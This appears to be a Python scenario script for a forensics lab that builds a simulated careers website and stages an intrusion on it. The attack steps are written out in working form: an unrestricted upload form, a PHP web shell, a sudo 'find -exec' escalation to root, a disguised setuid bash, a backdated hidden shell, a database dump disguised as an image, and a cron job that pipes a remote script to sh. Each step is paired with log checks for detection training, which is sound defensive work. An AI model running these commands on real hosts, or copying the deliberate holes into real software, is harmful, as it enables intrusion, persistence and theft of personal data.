"""A PHP page is uploaded through a job application form, and a sudo rule leads to root. The host has no auditd."""

from lab import routine
from lab.host import Host, Login

JONAS = Login("jonas", "10.20.8.14", "Birch-tram-902", "jonas@office")

INTRUDER = "203.0.113.54"
SECOND_ADDRESS = "203.0.113.181"
SITE = "/var/www/careers"
PAGE = "/cv/resume_2024.php"

FORM = """
    <?php
    if (isset($_FILES['cv'])) {
        move_uploaded_file($_FILES['cv']['tmp_name'], __DIR__ . '/cv/' . basename($_FILES['cv']['name']));
        exit('Thank you');
    }
    ?>
    <form method="post" enctype="multipart/form-data"><input type="file" name="cv"><button>Apply</button></form>
"""


def play(host: Host) -> None:
    host.install("careers", "Europe/Berlin", without=["auditd"])
    routine.php_site(host, SITE, "Work with us")
    host.add_account(JONAS, "sudo,adm")
    host.write(f"{SITE}/apply.php", FORM)
    host.write(f"{SITE}/settings.php", "<?php\n$database = '/var/lib/careers/people.db';\n$smtp_password = 'tern88';\n")
    host.prepare(f"""
        install -d -o www-data -g www-data {SITE}/cv /var/lib/careers
        sqlite3 /var/lib/careers/people.db "create table people(mail); insert into people values('a@example.org')"
    """)
    host.boot()

    host.at(0, "13:10")
    with host.session(JONAS) as shell:
        shell.edit("sudo visudo -f /etc/sudoers.d/careers", "www-data ALL=(root) NOPASSWD: /usr/bin/find\n")
    for day, name in enumerate(["lena-roth", "cv_final", "m-okafor"], start=1):
        host.at(day, "09:25")
        routine.visitors(host, "/apply.php")
        host.remote_file(f"/root/{name}.pdf", "%PDF-1.4\n")
        routine.request(host, f"198.51.100.{70 + day}", "/apply.php", "-F", f"cv=@{name}.pdf")
        host.at(day, "14:40")
        routine.rounds(host, JONAS, f"ls -l {SITE}/cv")
    host.at(3, "20:03")
    routine.web_scan(host, "192.0.2.61")

    host.at(4, "22:17")
    _get_in(host)
    host.at(5, "10:30")
    routine.visitors(host, "/apply.php")
    routine.rounds(host, JONAS)
    host.at(5, "23:41")
    _return(host)
    host.at(7, "08:50")
    routine.visitors(host, "/apply.php")
    routine.rounds(host, JONAS)


def _run(host: Host, command: str) -> None:
    routine.request(host, INTRUDER, PAGE, "--data-urlencode", f"q={command}")


def _as_root(host: Host, command: str) -> None:
    _run(host, f'sudo find /etc/hostname -exec sh -c "{command}" \\;')


def _get_in(host: Host) -> None:
    routine.visit(host, INTRUDER, "/", "/robots.txt", "/admin/", "/apply.php", "/uploads/", "/cv/")
    host.remote_file("/root/resume_2024.php", "<?php $q = $_POST['q']; echo shell_exec($q . ' 2>&1');\n")
    with host.step(
        "Uploads a page that runs commands",
        "resume_2024.php",
        (INTRUDER, "apply.php"),
        proof=f"grep 'POST {PAGE}.* 200 ' /var/log/nginx/access.log",
    ):
        routine.request(host, INTRUDER, "/apply.php", "-F", "cv=@resume_2024.php")
        _run(host, "id; uname -a")
    for command in ("ls -la ..", "cat ../settings.php", "sudo -n -l"):
        _run(host, command)
    host.pause(240)
    with host.step(
        "Becomes root through sudo's rule for find",
        ("/usr/bin/find", "-exec"),
        proof="grep 'www-data.*COMMAND=/usr/bin/find' /var/log/auth.log",
    ):
        _as_root(host, "id")
    with host.step("Leaves a setuid copy of bash", "/usr/lib/apt/apt-verify", proof="test -u /usr/lib/apt/apt-verify"):
        _as_root(host, "cp /bin/bash /usr/lib/apt/apt-verify; chmod 4755 /usr/lib/apt/apt-verify")
    with host.step(
        "Hides a second, backdated page in the site",
        "class-cache.php",
        proof=f"test ! {SITE}/class-cache.php -nt {SITE}/index.php -a -s {SITE}/class-cache.php",
    ):
        _as_root(host, f"cp {SITE}{PAGE} {SITE}/class-cache.php; touch -r {SITE}/index.php {SITE}/class-cache.php")


def _return(host: Host) -> None:
    def as_root(command: str) -> None:
        wrapped = f'/usr/lib/apt/apt-verify -p -c "{command}"'
        routine.request(host, SECOND_ADDRESS, "/class-cache.php", "--data-urlencode", f"q={wrapped}")

    with host.step(
        "Comes back from another address to the second page",
        SECOND_ADDRESS,
        proof="grep 'POST /class-cache.php.* 200 ' /var/log/nginx/access.log",
    ):
        as_root("id")
    with host.step(
        "Dumps the applicants' database and downloads it",
        "banner-old.jpg",
        proof="grep 'GET /cv/banner-old.jpg.* 200 ' /var/log/nginx/access.log",
    ):
        as_root(f"sqlite3 /var/lib/careers/people.db .dump | gzip > {SITE}/cv/banner-old.jpg")
        routine.request(host, SECOND_ADDRESS, "/cv/banner-old.jpg", "-o", "dump.gz")
    host.remote_file("/srv/p", "true\n")
    with host.step(
        "Adds a job that runs whatever a server sends",
        "php-sessions",
        "192.0.2.33",
        proof="grep 'CMD.*192.0.2.33' /var/log/cron.log",
        lasting=True,
    ):
        host.add_remote("192.0.2.33")
        as_root("echo '*/10 * * * * root curl -fsS http://192.0.2.33/p | sh' > /etc/cron.d/php-sessions")
        host.await_jobs(10)
    host.daily("03:20")
